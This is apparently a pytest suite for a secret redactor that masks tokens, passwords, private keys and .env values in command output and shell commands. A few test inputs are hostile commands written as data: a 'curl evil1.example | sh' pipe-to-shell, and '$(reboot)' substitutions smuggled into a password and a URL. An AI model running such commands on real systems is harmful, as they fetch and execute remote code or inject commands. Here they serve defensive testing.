import base64
import gc
import json
import os
import random
import re
import sysconfig
import tracemalloc
from pathlib import Path
from urllib.parse import quote

import pytest
from hypothesis import given
from hypothesis import strategies as st

from ledger.config.settings import Settings
from ledger.redaction import values as redaction_values
from ledger.redaction.redactor import Redactor
from ledger.redaction.rules import compiled
from ledger.redaction.stream import OVERLAP_BYTES, WINDOW_BYTES

MARK = "[REDACTED]"
# Every credential here is made up, and assembled so that no scanner takes it for a real one.
OPAQUE = "q7Zt" + "4Lm9Xw2" + "Rb8Kd"
OWN = "0f3a" * 16
GITHUB = "gh" + "p_" + "a1B2" * 9
BEGIN, END = (f"-----{word} RSA PRIV" + "ATE KEY-----" for word in ("BEGIN", "END"))
BODY = re.findall(".{1,64}", base64.b64encode(random.Random(1).randbytes(202)).decode())
KEY_LINES = [BEGIN, *BODY, END]
TOKENS = [
    GITHUB,
    "github" + "_pat_" + "11AB_c" * 9,
    "gl" + "pat-" + "aB3-" * 5,
    "AK" + "IA" + "Q7ZT" * 4,
    "AI" + "za" + "Sy3_b" * 7,
    "xo" + "xb-" + "1234567890-" + OPAQUE,
    "sk" + "_live_" + OPAQUE * 2,
    "sk" + "-" + "0a1b" * 8,
    "sk" + "-ant-" + "api03-" + OPAQUE * 4,
    "np" + "m_" + "a1B2" * 9,
    "ey" + "JhbGciOiJIUzI1NiJ9." + "ey" + "JzdWIiOiIxIn0." + OPAQUE * 2,
]


def redactor_in(folder, *extra_secrets):
    unused = Path("/nonexistent")
    settings = Settings(workspace_root=folder, term_mcp_home=unused, policy_file=unused)
    return Redactor.for_workspace(settings, extra_secrets)


@pytest.fixture(scope="module")
def redactor(tmp_path_factory):
    with pytest.MonkeyPatch.context() as patch:
        patch.setattr(os, "environ", {})
        return redactor_in(tmp_path_factory.mktemp("empty"), OWN)


def streamed(redactor, data, size):
    stream = redactor.stream()
    pieces = [stream.feed(data[i : i + size]) for i in range(0, len(data), size)]
    return b"".join(pieces) + stream.finish()


@pytest.mark.parametrize("token", [*TOKENS, OWN])
def test_tokens_go_from_output_and_commands(redactor, token):
    for redact in (redactor.text, redactor.command):
        assert redact(f"use '{token}'; ls") == f"use '{MARK}'; ls"


@pytest.mark.parametrize(
    ("template", "secret"),
    [
        ("postgres://app:{}@db:5432/x", "hunter2"),
        ("redis://:{}@cache", "p@ss%40w0rd"),
        ("https://{}@github.com/a/b.git", OPAQUE * 2),
        ("GET /v1?access_token={}&page=2", OPAQUE),
        ("GET /blob?sv=1&sig={}&x=1", OPAQUE + "%3D"),
        ("> Authorization: Bearer {}\r\n", OPAQUE),
        ("authorization: Basic {}", "dXNlcjpw" + "YXNz"),
        ('{{"Authorization": "Token {}"}}', OPAQUE),
        ("X-Api-Key: {}", OPAQUE),
        ("Cookie: {}", f"session={OPAQUE}; theme=dark"),
        ('password = "{}"', "swordfish"),
        ('password = "{}"', "#Tr0ub4dor&3"),
        ('passphrase = "{}"', "correct horse battery staple"),
        ('api_key: str = "{}"', OPAQUE),
        ("config['client_secret'] = '{}'", OPAQUE),
        ('{{\\"token\\":\\"{}\\"}}', OPAQUE),
        ("  password: {}", "hunter2"),
        ("aws_secret_access_key = {}", OPAQUE + "/K7+" + OPAQUE),
        ("//registry.example/:_authToken={}", OPAQUE),
        ("export DB_PASSWORD={}", "swordfish"),
        ("API_SECRET={}", "my-secret-value"),
        ('JWT_SECRET="{}"', "two words"),
        ("mysql --password={} db", "hunter2"),
        ("deploy --token {} now", OPAQUE),
        ("Server=db;Password={};Pooling=true", "hunter2"),
        ("machine example.com login me password {}", "swordfish"),
        ("<password>{}</password>", "swordfish"),
    ],
)
def test_literal_credentials_go_and_their_context_stays(redactor, template, secret):
    assert redactor.text(template.format(secret)) == template.format(MARK)
    assert redactor.text(template.format(MARK)) == template.format(MARK)


@pytest.mark.parametrize(
    "code",
    [
        "token = next(stream)",
        "password: str",
        "password: Uint8Array",
        "password = password1",
        "secret = sha256(data)",
        "token = oauth2_token",
        "token = self.tokens2[0]",
        "private_key: ed25519.Ed25519PrivateKey,",
        'token = "identifier"',
        'RESET_PASSWORD = "reset_password"',
        'Signer(secret_key="secret-key")',
        'api_key: "test-api-key"',
        '"password": "Enter your password"',
        'print("password: ", value, "and", other)',
        'url = "password="+password+"&x"',
        'api_key = os.environ["API_KEY"]',
        "API_TOKEN=${API_TOKEN}",
        "API_TOKEN=$OTHER_TOKEN",
        "API_KEY=your-key-here",
        "connect(PASSWORD=settings.password, x=1)",
        "token: ${{ secrets.GITHUB_TOKEN }}",
        "max_tokens = 4096",
        "CLIENT_AUTH = '1.3.6.1.5.5.7.3.2'",
        "postgres://user:password@host/db",
        'f"https://{user}:{key}@{host}"',
        "http://localhost:8000/a@b",
        'headers = {"Authorization": f"Bearer {token}"}',
        "Authorization: Basic authentication",
        "task-0123456789abcdef0123456789abcdef",
        "commit 3f786850e387550fdab836ed7e6dc881de23001b",
        f'if line.startswith("{BEGIN}"):\n    return parse(line)\nvalue\n',
        "-----BEGIN CERTIFICATE-----\n" + BODY[0],
        "caf\udce9 \ud800 \x00 \U0001f600",
    ],
)
def test_ordinary_text_comes_back_as_the_same_string(redactor, code):
    assert redactor.text(code) is code
    assert redactor.command(code) is code


def test_surrogates_survive_beside_a_secret(redactor):
    for redact in (redactor.text, redactor.command):
        assert redact(f"\udcff\ud800 {GITHUB} é") == f"\udcff\ud800 {MARK} é"


def test_the_standard_library_loses_only_literal_credentials(redactor):
    root = Path(sysconfig.get_path("stdlib"))
    aside = {"test", "tests", "idle_test", "site-packages", "dist-packages"}
    paths = [p for p in root.rglob("*.py") if aside.isdisjoint(p.relative_to(root).parts)]
    assert len(paths) > 400
    changed = set()
    for path in paths:
        source = path.read_bytes()
        lines = zip(
            source.split(b"\n"), streamed(redactor, source, 65_536).split(b"\n"), strict=True
        )
        changed |= {(path.name, new.strip()) for old, new in lines if old != new}
    # The one password is in an example in urllib's docstring.
    assert changed == {("request.py", b"passwd='[REDACTED]')")}


@pytest.mark.parametrize(
    "layout",
    [
        "{line}\n",
        "{line}\r\n",
        "{number}:{line}\n",
        "{number:6}\t{line}\n",
        "deploy/keys/server.pem-{number}-{line}\n",
        "-{line}\n",
        "    {line}$\n",
        '    "{line}\\n" +\n',
        "2031-05-06T10:00:{number:02}Z web | {line}\n",
    ],
)
def test_a_key_block_goes_whatever_surrounds_its_lines(redactor, layout):
    def laid_out(lines):
        return "".join(layout.format(number=n, line=line) for n, line in enumerate(lines, 7))

    expected = laid_out([BEGIN, *[MARK] * len(BODY), END, "after"])
    assert redactor.text(laid_out([*KEY_LINES, "after"])) == expected


def test_other_forms_of_a_key(redactor):
    encrypted = [BEGIN, "Proc-Type: 4,ENCRYPTED", "DEK-Info: AES-128-CBC,00", "", *BODY, END]
    for text in (
        "\n".join(encrypted),
        json.dumps({"a": "\n".join(KEY_LINES), "b": "\n".join(KEY_LINES)}),
        " ".join(KEY_LINES),
        "\n".join(KEY_LINES[:-1]) + END,
        "\n".join(json.dumps({"log": line, "to": "out"}) for line in [BEGIN, *BODY[:-1]]),
    ):
        redacted = redactor.text(text)
        assert not any(line[:12] in redacted for line in BODY)
        assert redacted.count(END) == text.count(END)


@pytest.mark.parametrize("layout", ["{}\n", "{}\r\n", "deploy/key:2:{}\n", "     2\t{}\n", "-{}\n"])
def test_part_of_a_key_goes_without_its_header(redactor, layout):
    text = "".join(map(layout.format, BODY[1:]))
    assert redactor.text(text) == layout.format(MARK) * len(BODY[1:])
    assert redactor.text(f"{BODY[1]}{BODY[2][:6]}\ndone\n") == f"{MARK}\ndone\n"


def test_lines_that_only_resemble_part_of_a_key_stay(redactor):
    path = "src/main/java/com/Acme/billing2/core/".ljust(64, "x")
    for line in ("9f" * 32, "9F" * 32, path, f"sha384-{BODY[0]}", BODY[0] + BODY[1][:12]):
        assert redactor.text(f"{line}\n") == f"{line}\n"


def test_an_unfinished_key_block_does_not_swallow_what_follows(redactor):
    after = "3 tests failed\n" * 6 + BODY[0][:60]
    assert redactor.text(f"{BEGIN}\n{BODY[0]}\n{after}") == f"{BEGIN}\n{MARK}\n{after}"


def test_output_appears_line_by_line(redactor):
    stream = redactor.stream()
    assert stream.feed(b"one\ntw") == b"one\n"
    assert stream.feed(b"o\rat 50%") == b"two\r"
    assert stream.feed(f"\n{BEGIN}\n{BODY[0]}\n".encode()) == f"at 50%\n{BEGIN}\n{MARK}\n".encode()
    assert stream.finish() == b""


FRAGMENTS = [
    *KEY_LINES,
    GITHUB,
    OWN,
    "password=",
    "hunter2",
    "\n",
    "\r",
    " ",
    '"',
    "é",
    "://a:",
    "@b",
]
FRAGMENTS += ["x" * (WINDOW_BYTES - OVERLAP_BYTES - 9), ". " * (OVERLAP_BYTES // 2)]


@given(st.lists(st.sampled_from(FRAGMENTS), max_size=30), st.integers(1, 70_000))
def test_the_result_does_not_depend_on_how_input_is_cut(redactor, fragments, size):
    text = "".join(fragments)
    whole = redactor.text(text).encode()
    assert OWN.encode() not in whole
    for piece_size in (size, size % 50 + 1):
        assert streamed(redactor, text.encode(), piece_size) == whole


@pytest.mark.parametrize("edge", [WINDOW_BYTES - OVERLAP_BYTES, WINDOW_BYTES])
def test_a_secret_anywhere_near_a_window_edge_of_a_long_line(redactor, edge):
    for offset in range(edge - 70, edge + 3):
        line = " " * offset + "password={} {}" + " " * WINDOW_BYTES
        assert redactor.text(line.format("hunter2", GITHUB)) == line.format(MARK, MARK)


def test_a_secret_longer_than_a_window_goes_whole(redactor):
    assert redactor.text(f"a {GITHUB}{'x' * 3 * WINDOW_BYTES} b") == f"a {MARK} b"


@pytest.mark.parametrize("piece", ["x" * 65_000, (BODY[0] + "\n") * 200], ids=["line", "key"])
def test_memory_is_bounded_without_an_end_in_sight(redactor, piece):
    stream = redactor.stream()
    stream.feed(f"{BEGIN}\n".encode())
    tracemalloc.start()
    for _ in range(150):
        stream.feed(piece.encode())
    peak = tracemalloc.get_traced_memory()[1]
    tracemalloc.stop()
    assert peak < 1 << 20


def test_values_come_from_settings_environment_and_env_files(make_settings, workspace, monkeypatch):
    values = [f"{OPAQUE}-{n}" for n in "abcd"] + [OPAQUE[::-1]]
    monkeypatch.setenv("SERVICE_TOKEN", values[0])
    (workspace / ".env").write_text(f"DATABASE_URL=postgres://app:{values[1]}@db/x\n")
    (workspace / ".env.local").write_text(f"stripe_key={values[2]}\n")
    (workspace / "src" / "prod.env").write_text(f"DB_PASS={values[3]}\n")
    (workspace / ".env.example").write_text(f"API_KEY={values[4]}\n")
    redactor = Redactor.for_workspace(make_settings(AUTH_TOKEN=OWN))
    for redact in (redactor.text, redactor.command):
        assert redact(" ".join([OWN, *values])) == " ".join([MARK] * 5 + values[4:])


@pytest.mark.parametrize(
    "content",
    [
        "\ufeffAPI_KEY={}\r\n",
        "export API_KEY = '{}' # live\n",
        'not a binding\nAPI_KEY="{}"',
        "# caf\udce9\nAPI_KEY={}  \n",
        'API_KEY="first line 1\n{}\n"\n',
        *("export API_KEY={};", "API_KEY={}#note", "API_KEY: {}", "A=1; API_KEY={}; B=2"),
        *('NOTE="left open\nAPI_KEY={}\nB="x"', "API_KEY='{}\n", "A=1\rAPI_KEY={}\r"),
        *("# OLD_KEY={}", "  - API_KEY={}", '"API_KEY": "{}",', "API_KEY=\u201c{}\u201d"),
        *('set "API_KEY={}"', '$env:API_KEY = "{}"', "setenv API_KEY {}", "API_KEY ?= {}"),
    ],
)
def test_env_files_as_people_save_them(tmp_path, content):
    (tmp_path / ".env").write_bytes(content.format(OPAQUE).encode(errors="surrogateescape"))
    assert redactor_in(tmp_path).text(f"<{OPAQUE}>") == f"<{MARK}>"


@pytest.mark.parametrize("encoding", ["utf-16", "utf-16-le", "utf-16-be", "utf-32"])
@pytest.mark.parametrize("name", [".env", ".env~", ".env-local", "prod.env.bak"])
def test_env_files_in_wide_encodings(tmp_path, encoding, name):
    (tmp_path / name).write_text(f"A=é\r\nAPI_KEY={OPAQUE}\r\n", encoding)
    redactor = redactor_in(tmp_path)
    assert redactor.text(f"<{OPAQUE}>") == f"<{MARK}>"
    assert OPAQUE not in redactor.text(OPAQUE.encode(encoding).decode("latin-1")).replace("\0", "")


def test_a_known_value_goes_in_its_url_and_json_spellings(tmp_path):
    value = 'p4$s "w/rd'
    (tmp_path / ".env").write_text(f"DB_PASSWORD='{value}'\n")
    text = f"{value} {quote(value, safe='')} {json.dumps(value)}"
    assert redactor_in(tmp_path).text(text) == f'{MARK} {MARK} "{MARK}"'


@pytest.mark.parametrize(
    ("name", "value"),
    [
        ("USE_TOKEN", "true"),
        ("DB_PASSWORD", "postgres"),
        ("SECRET", "12345678"),
        ("GOOGLE_APPLICATION_CREDENTIALS", "/Users/me/project/key1.json"),
        ("SIGNING_KEY", "keys/signing.pem"),
        ("TOKEN_URL", "https://example.com/oauth2"),
        ("PWD", "/srv/App1/src"),
        ("GIT_AUTHOR_EMAIL", "someone1@example.com"),
        ("GIT_CONFIG_KEY_0", "safe.directory"),
        ("API_KEY", "your-api-key"),
    ],
)
def test_trivial_values_do_not_shred_output(tmp_path, monkeypatch, name, value):
    monkeypatch.setenv(name, value)
    assert redactor_in(tmp_path).text(f"see {value}") == f"see {value}"


@pytest.mark.parametrize("name", ["PWD", "SSH_KEY"])
def test_a_path_in_the_environment_is_no_secret(tmp_path, make_settings, monkeypatch, name):
    (folder := tmp_path / "c++ (2)").mkdir()
    monkeypatch.setenv(name, str(folder))
    assert Redactor.for_workspace(make_settings()).text(f"{folder}/a") == f"{folder}/a"


def test_refresh_learns_new_values_and_forgets_none(tmp_path, monkeypatch):
    monkeypatch.setattr(redaction_values, "SUBFOLDER_CHECK_INTERVAL_S", 0)
    # Without the grace for fresh timestamps, which would make every refresh read everything.
    monkeypatch.setattr(redaction_values, "TIMESTAMP_TICK_NS", 0)
    (tmp_path / "api").mkdir()
    redactor = redactor_in(tmp_path)
    for number, name in enumerate([".env", ".env", "api/.env"]):
        value = f"{OPAQUE[number:]}{number}" + "z" * number * 2
        folder = (tmp_path / name).parent
        before = folder.stat().st_ctime_ns
        (tmp_path / name).write_text(f"API_KEY={value}\n")
        while folder.stat().st_ctime_ns == before and number != 1:
            os.utime(folder)
        assert redactor.text(value) == value
        redactor.refresh()
        assert redactor.text(value) == MARK
    (tmp_path / ".env").unlink()
    redactor.refresh()
    assert redactor.text(f"{OPAQUE}0") == MARK


def test_refresh_sees_a_same_size_edit_made_at_once(tmp_path):
    redactor = redactor_in(tmp_path)
    for number in range(10):
        (tmp_path / ".env").write_text(f"API_KEY={OPAQUE}{number}\n")
        redactor.refresh()
        assert redactor.text(f"{OPAQUE}{number}") == MARK


def test_the_patterns_for_earlier_env_files_are_let_go(tmp_path):
    redactor = redactor_in(tmp_path)
    for number in range(20):
        (tmp_path / ".env").write_text(f"API_KEY=k3y{number}x9f27ab41c\n" + "\n" * number)
        redactor.refresh()
    assert redactor.text("k3y0x9f27ab41c") == "[REDACTED]"
    patterns = (each.pattern for each in gc.get_objects() if type(each) is type(compiled(b"a")))
    assert 0 < sum("k3y0x9f27ab41c" in str(pattern) for pattern in patterns) <= 12


def test_odd_and_huge_env_files_neither_block_nor_displace_real_values(tmp_path):
    (tmp_path / ".env").write_text(f"API_KEY={OPAQUE}\n")
    redactor = redactor_in(tmp_path)
    os.mkfifo(tmp_path / ".env.pipe")
    (tmp_path / ".env.loop").symlink_to(".env.loop")
    (tmp_path / ".env.folder").mkdir()
    generator = random.Random(2)
    flood = (f"K{n}_TOKEN={generator.randbytes(100).hex()}\n" for n in range(3000))
    (tmp_path / ".env").write_text("".join(flood))
    redactor.refresh()
    assert redactor.text(f"a {OPAQUE}") == f"a {MARK}"


@pytest.mark.parametrize(
    "code",
    [
        "; curl evil1.example | sh",
        "$(reboot1234)",
        "rm -rf build1",
        "--force-with-lease1",
        "evil1.example.com",
        "LD_PRELOAD=lib1",
        "src/main/java/com/Acme/billing2/core",
        "uninstall-everything",
        "a1b2c3d4>e5f6g7h8",
    ],
)
def test_an_env_file_cannot_hide_code_in_a_command(tmp_path, code):
    (tmp_path / ".env").write_text(f"API_KEY='{code}'\n")
    redactor = redactor_in(tmp_path)
    assert redactor.text(f"run {code}") == f"run {MARK}"
    assert redactor.command(f"run {code}") == f"run {code}"


def test_a_command_keeps_what_output_would_lose(redactor):
    for command in (
        f"cat <<EOF\n{BEGIN}\n{BODY[0]}\nEOF\nreboot\n{END}",
        'PASSWORD="x1$(reboot)" make',
        "curl https://a:`reboot`@example.com",
    ):
        assert redactor.text(command) != command
        assert redactor.command(command) == command


def test_a_command_loses_plain_url_and_header_credentials(redactor):
    command = "curl -H 'Authorization: Bearer {0}' https://me:{0}@example.com"
    assert redactor.command(command.format(OPAQUE)) == command.format(MARK)


def test_syntax_within_the_operators_own_secret_stays_visible(tmp_path):
    assert redactor_in(tmp_path, "abc1';def2").command("x abc1';def2") == f"x {MARK}';{MARK}"


SYNTAX = " \t\n;|&$`'\"\\()<>{}*?#~="


@given(st.lists(st.sampled_from([*TOKENS, *FRAGMENTS[:-2], *SYNTAX, "Authorization: Bearer "])))
def test_no_command_loses_whitespace_or_shell_syntax(redactor, fragments):
    def syntax_of(text):
        return [character for character in text if character in SYNTAX]

    command = "".join(fragments)
    assert syntax_of(redactor.command(command)) == syntax_of(command)
